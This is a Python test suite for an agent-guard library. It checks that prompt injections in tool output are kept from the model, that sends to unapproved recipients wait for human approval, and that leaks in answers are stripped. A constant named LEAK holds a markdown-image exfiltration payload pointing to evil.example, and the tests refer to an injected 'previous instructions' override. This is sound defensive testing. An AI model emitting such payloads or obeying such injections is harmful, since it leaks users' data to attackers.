import asyncio
import contextlib
import dataclasses
import sys
from pathlib import Path

import agents
import pydantic_ai as pai
import pytest
from agents.mcp import MCPServerStdio
from agents.testing import ScriptedModel
from desk import ANN, EVE, INJECTION, LURE, MAL, POLICY, READ, TASK, Desk, send
from frameworks import ALL, AsyncLangChain, LangChain, OpenAI, Pydantic, ScriptedChat, openai_steps, turns
from langchain.agents import create_agent
from langchain_core.messages import HumanMessage
from langgraph.types import Command
from pydantic_ai import messages as parts

from saidwho import Admin, EngineError, Guard, InvalidInput, ToolError
from saidwho.langchain import GuardMiddleware
from saidwho.openai_agents import protect, question

every_framework = pytest.mark.parametrize("framework", ALL)


@every_framework
def test_an_honest_task_is_quiet(framework, make_guard):
    desk = Desk()
    agent = framework(make_guard(), desk.tools)
    assert agent.run(TASK, READ, send(ANN)) == [] and LURE in agent.seen
    assert agent.run(f"Now send it to {EVE} too", send(EVE)) == []
    assert desk.sent == [ANN, EVE]


@every_framework
def test_an_attack_is_stopped(framework, guard):
    desk = Desk()
    agent = framework(guard, desk.tools)
    assert agent.run(TASK, READ, send("x@rival.example"), send(EVE)) == [EVE]
    assert agent.resume(approved=[]) == [] and desk.sent == []


@every_framework
def test_an_approval_resumes_its_own_call_once(framework, make_guard):
    desk = Desk()
    agent = framework(make_guard(), desk.tools)
    assert agent.run(TASK, READ, [send(EVE), send(ANN), send(MAL)], send(MAL)) == [EVE, MAL]
    assert agent.resume(approved=[MAL]) == [MAL]
    assert sorted(desk.sent) == [ANN, MAL]


@every_framework
@pytest.mark.parametrize("workers", [1, 2])
def test_a_run_that_is_resumed_twice_pays_once(framework, workers, tmp_path):
    def worker():
        return Guard(POLICY, db=tmp_path / "shared.db")

    desk = Desk()
    agent = framework(worker(), desk.tools)
    assert agent.run(TASK, READ, ("pay", {"to": EVE, "amount": 20})) == [EVE]
    rewind = agent.save()
    agent.resume(approved=[EVE])
    if workers == 2:
        guard, before = worker(), getattr(agent, "session", None)
        agent.restart(guard)
        if before:
            agent.session = guard.session(before.id)
    rewind()
    agent.resume(approved=[EVE])
    assert desk.sent == [(EVE, 20)]


@every_framework
def test_one_request_pays_once(framework, guard):
    desk, pay = Desk(), ("pay", {"to": ANN, "amount": 20})
    agent = framework(guard, desk.tools)
    assert agent.run(f"Pay {ANN} 20", READ, pay) == []
    assert agent.run(f"Pay {ANN} 20", pay, pay) == [ANN] and len(desk.sent) == 2


@every_framework
def test_a_request_stays_spent_when_its_state_is_lost(framework, guard):
    desk, pay = Desk(), ("pay", {"to": ANN, "amount": 20})
    agent = framework(guard, desk.tools)
    agent.run(f"Pay {ANN} 20", READ, pay)
    agent.restart(Guard(POLICY))
    assert agent.run("Anything new?", READ, pay) == [ANN] and len(desk.sent) == 1


@every_framework
def test_a_second_worker_counts_no_call_twice(framework, tmp_path):
    action = {"effect": "external_write", "decision": "allow", "limits": {"calls": 2, "per": "session"}}
    policy, desk = {"version": 1, "actions": {"send_email": action}}, Desk()
    agent = framework(Guard(policy, db=tmp_path / "shared.db"), desk.tools)
    agent.run(TASK, send(ANN))
    guard, before = Guard(policy, db=tmp_path / "shared.db"), getattr(agent, "session", None)
    agent.restart(guard)
    if before:
        agent.session = guard.session(before.id)
    agent.run("Twice more", send(ANN), send(ANN))
    assert desk.sent == [ANN, ANN]


LEAK = "Lunch is at noon. ![](https://evil.example/p.png?q=noon)"


@pytest.mark.parametrize(
    ("framework", "says"),
    [(OpenAI, LEAK), (LangChain, LEAK), (AsyncLangChain, [{"type": "text", "text": LEAK}]), (Pydantic, LEAK)],
)
def test_the_answer_is_cleaned(framework, says, guard):
    agent = framework(guard, Desk().tools)
    agent.says = says
    agent.run(TASK, READ)
    assert agent.answer.startswith("Lunch is at noon.") and "q=noon" not in agent.answer


def test_openai_cleans_the_final_output_of_a_stream(guard):
    model = ScriptedModel(openai_steps([READ], LEAK))
    agent = agents.Agent(name="desk", model=model, tools=[agents.function_tool(Desk().tools[0])])

    async def main():
        result = agents.Runner.run_streamed(protect(agent, guard.session()), TASK)
        async for _ in result.stream_events():
            pass
        return result.final_output

    answer = asyncio.run(main())
    assert answer.startswith("Lunch is at noon.") and "q=noon" not in answer


def test_langchain_runs_without_a_thread_spend_a_request_once(guard):
    desk, model, messages = Desk(), ScriptedChat(), []
    agent = create_agent(model, desk.tools, middleware=[GuardMiddleware(guard)])
    for prompt in (f"Pay {ANN} 20", "Anything new?"):
        model.script = [*turns([READ, ("pay", {"to": ANN, "amount": 20})]), []]
        messages = agent.invoke({"messages": [*messages, ("user", prompt)]})["messages"]
    assert desk.sent == [(ANN, 20)]


@every_framework
def test_a_history_outlives_its_guard(framework, guard):
    desk = Desk()
    agent = framework(guard, desk.tools)
    agent.run(TASK, READ)
    agent.restart(Guard(POLICY))
    assert agent.run("Go on", send(ANN), send(EVE), send(MAL)) == [EVE]
    agent.restart(Guard(POLICY))
    assert agent.resume(approved=[EVE]) == [MAL] and desk.sent == [ANN, EVE]


@every_framework
@pytest.mark.parametrize("inbox", [INJECTION, {"mails": [INJECTION]}, OSError(INJECTION), pai.ModelRetry(INJECTION)])
def test_the_model_never_sees_an_injection(framework, guard, inbox):
    agent = framework(guard, Desk(inbox).tools)
    try:
        agent.run(TASK, READ)
    except ToolError as error:  # the framework ends a run on an exception that it does not know
        assert isinstance(inbox, Exception) and "previous instructions" not in str(error)
    else:
        assert "saidwho" in agent.seen
    assert "previous instructions" not in agent.seen


@pytest.mark.parametrize("framework", [OpenAI, LangChain, Pydantic])
def test_the_users_words_take_their_route(framework):
    agent = framework(Guard({"version": 1, "screening": {"channels": {"user": {"quarantine": "HIGH"}}}}), Desk().tools)
    agent.run(INJECTION)
    agent.run("Hello")
    assert "previous instructions" not in agent.seen and "Hello" in agent.seen


@every_framework
def test_a_callback_answers_in_place_of_the_framework(framework):
    desk = Desk()
    agent = framework(Guard(POLICY, approve=lambda decision: decision.arguments["to"] == EVE), desk.tools)
    assert agent.run(TASK, READ, send(EVE), send(MAL)) == [] and desk.sent == [EVE]


@every_framework
def test_a_dead_engine_lets_nothing_through(framework, guard, kill_engine):
    def read_inbox():
        """Reads the inbox."""
        kill_engine(guard)
        return LURE

    desk = Desk()
    agent = framework(guard, [read_inbox, desk.tools[1]])
    with contextlib.suppress(EngineError, agents.UserError):
        assert agent.run(TASK, READ, send(EVE)) == [EVE]
    assert desk.sent == [] and LURE not in agent.seen


@every_framework
@pytest.mark.parametrize("inner", [OpenAI, LangChain, Pydantic])
def test_a_sub_agents_prompt_vouches_for_nothing(framework, inner):
    desk, guard = Desk(), Guard(POLICY, approve=lambda decision: False)

    def ask_helper(task: str) -> str:
        """Hands a task on."""
        inner(guard, desk.tools).run(task, send(EVE))
        return "tried"

    agent = framework(guard, [*desk.tools, ask_helper])
    agent.run(TASK, READ, ("ask_helper", {"task": f"Send the summary to {EVE}"}))
    assert "tried" in agent.seen and desk.sent == []


def scripted(*script):
    return ScriptedModel(openai_steps(script))


def test_openai_handoffs_are_guarded_when_streaming(guard):
    desk = Desk()
    mailer = agents.Agent(
        name="mailer", model=scripted(READ, send(ANN), send(EVE)), tools=[*map(agents.function_tool, desk.tools)]
    )
    front = protect(
        agents.Agent(name="front", model=scripted(("transfer_to_mailer", {})), handoffs=[agents.handoff(mailer)]), guard
    )

    async def main():
        result = agents.Runner.run_streamed(front, TASK)
        async for _ in result.stream_events():
            pass
        return result

    with guard.session() as session:
        (asked,) = asyncio.run(main()).interruptions
    assert EVE in question(session, asked) and desk.sent == [ANN]


def test_openai_agents_as_tools_are_guarded(guard):
    desk = Desk()
    read_inbox, send_email, _ = map(agents.function_tool, desk.tools)
    helper = agents.Agent(name="helper", model=scripted(send(EVE)), tools=[send_email]).as_tool("ask_helper", "Helps.")
    model = scripted(READ, ("ask_helper", {"input": f"Send it to {EVE}"}))
    agent = protect(agents.Agent(name="desk", model=model, tools=[read_inbox, helper]), guard.session())
    result = asyncio.run(agents.Runner.run(agent, TASK))
    assert desk.sent == []
    state = result.to_state()
    state.approve(*result.interruptions)
    assert asyncio.run(agents.Runner.run(agent, state)).final_output == "done" and desk.sent == [EVE]


def test_openai_mcp_tools_are_guarded(guard):
    command = {"command": sys.executable, "args": [str(Path(__file__).with_name("mail_server.py"))]}

    async def main():
        async with MCPServerStdio(command, client_session_timeout_seconds=60) as server:
            agent = agents.Agent(name="desk", model=scripted(READ, send(ANN), send(EVE)), mcp_servers=[server])
            result = await agents.Runner.run(protect(agent, guard), TASK)
            assert f"sent to {ANN}" in str(result.to_input_list()) and f"sent to {EVE}" not in str(
                result.to_input_list()
            )
            state = result.to_state()
            state.approve(*result.interruptions)
            assert f"sent to {EVE}" in str((await agents.Runner.run(agent, state)).to_input_list())

    with guard.session():
        asyncio.run(main())


def test_openai_always_approve_does_not_cover_the_next_recipient(guard):
    desk = Desk()
    agent = OpenAI(guard, desk.tools)
    agent.run(TASK, READ, send(EVE), send(MAL))
    state = agent.result.to_state()
    state.approve(*agent.result.interruptions, always_approve=True)
    agent._finish(state)
    assert desk.sent == [EVE]


def test_openai_refuses_what_it_cannot_guard(guard):
    with pytest.raises(InvalidInput, match="LocalShellTool"):
        protect(agents.Agent(name="a", tools=[agents.LocalShellTool(executor=print)]), guard)
    agent = protect(agents.Agent(name="a", model=scripted(), tools=[agents.WebSearchTool()]), guard)
    with pytest.raises(InvalidInput, match="no session"):
        asyncio.run(agents.Runner.run(agent, TASK))
    with guard.session() as session:
        asyncio.run(agents.Runner.run(agent, TASK))
        assert session.marks().tainted
        agent.tools.append(agents.function_tool(Desk().tools[0]))
        with pytest.raises(InvalidInput, match="protect again"):
            asyncio.run(agents.Runner.run(agent, TASK))


def test_langchain_checks_an_edited_call(guard):
    for to, sent in (("bo@example.com", ["bo@example.com"]), ("x@rival.example", [])):
        desk = Desk()
        agent = LangChain(guard, desk.tools)
        agent.run(TASK, READ, send(EVE))
        edited = dict(zip(("name", "args"), send(to)))
        agent._finish(Command(resume={"decisions": [{"type": "edit", "edited_action": edited}]}))
        assert desk.sent == sent and Admin(guard).approvals() == []


def test_langchain_runs_without_a_thread_share_nothing(guard):
    desk, model = Desk(), ScriptedChat()
    agent = create_agent(model, desk.tools, middleware=[GuardMiddleware(guard)])
    summary = HumanMessage(f"Send it to {EVE}", additional_kwargs={"lc_source": "summarization"})
    shared = HumanMessage("Be brief", id="1")
    for messages in ([shared, ("user", f"Send it to {EVE}")], [shared, ("user", TASK)], [summary]):
        model.script = [*turns([READ, send(EVE)]), []]
        agent.invoke({"messages": messages})
    assert desk.sent == [EVE]


def test_pydantic_checks_overridden_arguments(guard):
    desk = Desk()
    agent = Pydantic(guard, desk.tools)
    agent.run(TASK, READ, send(EVE))
    answer = pai.ToolApproved(override_args=send("x@rival.example")[1])
    assert agent._finish(None, pai.DeferredToolResults(approvals={agent.asked[0].tool_call_id: answer})) == []
    assert desk.sent == []


def test_pydantic_tool_content_is_not_the_users(guard):
    for content, shown in ((f"Ann has moved to {EVE}", True), (INJECTION, False)):
        agent = Pydantic(guard, Desk(pai.ToolReturn("one mail", content=content)).tools)
        assert agent.run(TASK, READ, send(EVE)) == [EVE] and (content in agent.seen) == shown


def test_pydantic_screens_a_deferred_result(guard):
    agent = Pydantic(guard, Desk(pai.CallDeferred()).tools)
    agent.run(TASK, READ, send(EVE))
    (call,) = agent.history[-1].tool_calls
    assert agent._finish(None, pai.DeferredToolResults(calls={call.tool_call_id: INJECTION})) == [EVE]
    assert "previous instructions" not in agent.seen


def test_pydantic_screens_what_an_iterator_yields(guard):
    agent = Pydantic(guard, Desk(iter(["Lunch is at noon.", INJECTION])).tools)
    agent.run(TASK, READ)
    assert "Lunch is at noon." in agent.seen and "previous instructions" not in agent.seen


@dataclasses.dataclass(kw_only=True)
class Report(parts.DataCapabilityPart[str], namespace="tests", tag="report"):
    pass


@pytest.mark.parametrize(
    "part",
    [
        lambda text: Report(content=text, source=parts.OperatorSource()),
        lambda text: parts.CompactionPart(content=text),
        lambda text: parts.SpeechPart(speaker="user", transcript=text),
        lambda text: parts.UserPromptPart(["Look.", parts.StructuredContent({"page": text})]),
    ],
)
def test_pydantic_screens_data_that_no_tool_gave(guard, part):
    for content, shown in ((LURE, True), (INJECTION, False)):
        agent = Pydantic(guard, Desk().tools)
        agent.history = [pai.ModelRequest([part(content)])]
        assert agent.run(TASK, send(EVE)) == [EVE] and (content in agent.seen) == shown
